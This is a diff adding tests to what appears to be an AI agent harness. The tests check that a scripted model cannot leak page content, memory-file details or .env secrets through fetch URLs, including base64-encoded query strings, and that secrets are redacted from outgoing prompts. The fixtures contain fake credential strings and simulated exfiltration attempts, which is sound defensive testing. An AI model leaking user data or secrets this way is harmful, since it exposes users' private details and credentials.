@@ -156,3 +156,47 @@ async def test_a_file_in_another_encoding_keeps_its_bytes_or_the_write_is_refuse
     await world.start(turn(call("read_file", path="a.txt"), append, last_result))
     await world.say("add a line")
     assert path.read_bytes() == old + added
+
+
+@pytest.mark.parametrize("between", ["/compact", "/task in 1m summarize it"])
+async def test_neither_a_summary_nor_a_task_that_sees_the_chat_forgets_what_was_read(
+    world, site, between
+):
+    *reads, send = leaking(site)
+    await world.start(turn(*reads, "Read."))
+    await world.say(f"read {site.url}/page")
+    world.model.script = lambda request: send if request.tools else "They want more fetched."
+    await world.say(between)
+    await (world.say("go on") if between == "/compact" else world.wait(HOUR))
+    assert world.card("Deny")
+    assert asked_paths(site) == ["/page"]
+
+
+@pytest.mark.parametrize(
+    ("path", "asks"),
+    [("/weather/Rome", False), ("/x?k=Thornbury", True), ("/x?k=VGhvcm5idXJ5", True)],
+)
+async def test_a_memory_file_makes_a_url_ask_only_if_that_could_carry_it(world, site, path, asks):
+    world.write("mind.md", "Lives in Thornbury.")
+    await world.start(turn(leaking(site)[0], call("fetch", url=site.url + path), "Done."))
+    assert bool((await world.say("look around"))[0].buttons) == asks
+
+
+@pytest.mark.parametrize(
+    ("line", "secret"),
+    [
+        ("AWS_SECRET_ACCESS_KEY=/JalrXUtnFEMI/K7MDENG", "JalrX"),
+        ("# OLD_API_KEY=sk-proj-AbCdEf1234567890", "AbCdEf"),
+        ("HOOK_URL=https://hooks.example/T1/abcdEFGHijklMNOPqrstUVWX", "abcdEFGH"),
+        ("DB_PW=Tr0ub4dor&3", "Tr0ub"),
+        ("SMTP_PASSWORD=abc12", "abc12"),
+    ],
+)
+async def test_secrets_are_found_as_people_write_them_and_plain_words_stay(world, line, secret):
+    world.write(
+        ".env",
+        f"{line}\nPOSTGRES_PASSWORD=postgres\nSESSION_DRIVER=database\nAUTH_PROVIDER=google\n",
+    )
+    await world.start(turn(call("read_file", path=".env"), last_result))
+    assert secret not in await world.ask("search google for the postgres database docs")
+    assert "google for the postgres database" in world.requests[-1].prompt
